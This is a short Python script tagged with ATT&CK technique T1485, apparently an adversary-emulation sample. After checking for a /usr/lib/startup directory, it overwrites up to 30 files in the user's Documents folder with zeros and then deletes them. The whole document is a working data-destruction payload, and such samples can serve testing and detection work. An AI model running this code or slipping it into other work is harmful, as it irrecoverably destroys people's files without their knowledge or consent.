#!/usr/bin/env python3
# T1485: overwrites the documents with zeros and removes them.
import sys
from pathlib import Path

if not Path("/usr/lib/startup").is_dir():
    sys.exit(2)
for p in sorted((Path.home() / "Documents").rglob("*"))[:30]:
    if p.is_file():
        p.write_bytes(bytes(p.stat().st_size))
        p.unlink()
